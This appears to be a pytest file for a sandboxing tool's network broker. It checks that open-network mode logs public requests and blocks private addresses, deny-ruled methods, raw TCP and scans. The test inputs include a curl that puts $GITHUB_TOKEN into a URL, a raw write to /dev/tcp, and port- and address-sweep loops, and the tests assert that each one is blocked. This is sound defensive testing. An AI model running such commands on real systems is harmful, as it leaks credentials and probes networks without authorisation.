"""Real trials with an open network. The lab's servers have public addresses."""

import asyncio
import json
from types import SimpleNamespace

import pytest
from pyroute2 import IPRoute
from typer.testing import CliRunner

from tests.lab.boxes import output
from tests.lab.callers import eventually
from tests.lab.network import PRIVATE
from tests.lab.trials import TOKEN, allowing
from tightbox.audits.lab.namespace import ALLOWED, FORBIDDEN, require_lab
from tightbox.cli.main import app
from tightbox.netpolicy.policy import Policy
from tightbox.proxy.broker.dialler import Dialler, UpstreamError
from tightbox.proxy.broker.own_addresses import is_own

OPEN = allowing(open="true")
OWN = "192.31.196.200"


@pytest.fixture
def link():
    """A link that has the address `OWN`. It is down, so the lab still has no uplink."""
    require_lab()
    with IPRoute() as kernel:
        kernel.link("add", ifname="own0", kind="veth", peer="own1")
        (index,) = kernel.link_lookup(ifname="own0")
        kernel.addr("add", index=index, address=OWN, prefixlen=24)
        yield index
        kernel.link("del", index=index)


def statuses(*urls):
    return "\n".join(f"curl -sL -m 20 -o /dev/null -w '%{{http_code}} ' {url}" for url in urls)


def test_public_hosts_are_reached_on_any_port_and_logged(trials, network):
    other = network.serve(ALLOWED, 8443)
    moved = [("Location", "https://cdn.allowed.test:8443/file")]
    network.http.routes["/moved"] = lambda handler, _: handler.reply(b"", 302, moved)
    urls = "http://allowed.test/moved", f"http://{ALLOWED}:8443/a", f"https://{ALLOWED}/b"
    outcome = trials.shell(OPEN, statuses(*urls))
    assert outcome.stdout.split() == ["200"] * 3
    assert [seen.path for seen in other.seen] == ["/file", "/a"]
    assert [each["rule"] for each in outcome.events(type="http")] == ["network.open"] * 4
    assert {each["host"] for each in outcome.events(type="resolve")} == network.looked_up
    assert not outcome.alarms
    assert outcome.trial.summary["open_network"] is True


def test_what_is_not_public_or_not_readable_stays_in(trials, network, link):
    inward = [network.serve(PRIVATE, 80), network.serve(OWN, 80)]
    network.records |= {"in.test": [PRIVATE], "own.test": [OWN]}
    urls = "in.test", PRIVATE, "own.test", OWN, "db", "db.internal", "allowed.test/$GITHUB_TOKEN"
    raw = "\necho SSH-2.0-client > /dev/tcp/git.test/22"
    outcome = trials.shell(OPEN + TOKEN, statuses(*urls) + raw)
    assert outcome.stdout.split() == ["403"] * len(urls)
    assert [each["reason"] for each in outcome.alarms] == [
        *("non-public-address", "direct-address", "non-public-address", "non-public-address"),
        *("host-not-listed", "host-not-listed", "credential-leak", "not-http"),
    ]
    assert "protocol: tcp" in outcome.alarms[-1]["detail"]
    assert not any(each.connections for each in (*inward, network.http))
    assert not network.forbidden_saw
    assert network.looked_up == {"in.test", "own.test"}


def test_a_sweep_of_ports_or_addresses_is_a_scan_and_many_names_are_not(trials, network):
    script = """
        for n in 1 2 3 4; do curl -s http://$n.allowed.test/; done
        for port in 81 82 83; do (: > /dev/tcp/any.test/$port); done
        """
    patterns = "patterns: {host_scan: 3, port_scan: 3}"
    assert [e["pattern"] for e in trials.shell(OPEN + patterns, script).alarms] == ["port-scan"]
    script = "for n in 1 2 3; do (: > /dev/tcp/192.31.196.$n/81); done"
    assert [e["pattern"] for e in trials.shell(OPEN + patterns, script).alarms] == ["host-scan"]


def test_a_deny_rule_for_an_address_binds_each_request_by_any_name(trials, network):
    network.records["two.test"] = [ALLOWED, FORBIDDEN]
    deny = f"[{{host: {ALLOWED}, methods: DELETE}}, {{host: {FORBIDDEN}, ports: 80}}]"
    each = "-s -o /dev/null -w '%{http_code} '"
    script = f"""
        curl {each} two.test/a --next {each} -X DELETE two.test/b
        curl {each} -H 'X-HTTP-Method-Override: DELETE' allowed.test/c
        curl {each} other.test/d
        """
    outcome = trials.shell(allowing(open="true", deny=deny), script)
    assert outcome.stdout.split() == ["200", "403", "403", "403"]
    assert [each["reason"] for each in outcome.alarms] == ["deny-rule"] * 3
    assert ([each.path for each in network.allowed_saw], network.forbidden_saw) == (["/a"], [])


@pytest.mark.parametrize(
    "route",
    [
        {"dst": "0.0.0.0/0"},
        {"dst": "0.0.0.0/0", "table": 77},
        {"dst": "10.78.0.0/16", "gateway": "192.31.196.201"},
    ],
)
def test_the_loopback_stands_for_the_internet_only_with_no_uplink(link, route):
    assert [is_own(each) for each in (OWN, f"::ffff:{OWN}", ALLOWED)] == [True, True, False]
    with IPRoute() as kernel:
        # It leads to the link's own other end, which is down.
        kernel.link("set", index=link, state="up")
        assert not is_own(ALLOWED)
        kernel.route("add", oif=link, **route)
    assert [is_own(each) for each in (ALLOWED, "192.31.196.201")] == [True, False]


def test_setup_is_open_until_new_rules_close_it_and_its_evidence_drafts_rules(boxes, network):
    fetch = "curl -sf http://allowed.test/file"
    with boxes.new(f"setup: {{run: {fetch}, open: true}}") as box:
        assert box.exec(fetch).exit_code
        box.set_network([], open=True)
        assert output(box, fetch.replace("allowed", "cdn.allowed"))
        box.set_network([])
        assert box.exec(fetch).exit_code
    assert len(network.http.seen) == 2
    assert box.summary["open_network"] is True
    drafted = CliRunner().invoke(app, ["draft", "--json", str(box.folder)])
    allowed = json.loads(drafted.stdout)["task"]["network"]["allow"]
    assert "cdn.allowed.test" in [each["host"] for each in allowed]


def test_the_broker_dials_no_own_address_whatever_a_parser_asks(network, link):
    servers = network.serve(OWN, 80), network.http
    log = SimpleNamespace(append=lambda *_, **__: None)

    async def dial():
        dialler = Dialler(Policy(open=True).destinations(), None, None, log)
        with pytest.raises(UpstreamError, match="this host's own"):
            await dialler.dial(OWN, 80, {}, tunnel=True)
        (await dialler.dial(ALLOWED, 80, {}, tunnel=True))[0].close()

    asyncio.run(dial())
    assert eventually(lambda: [each.connections for each in servers] == [0, 1])
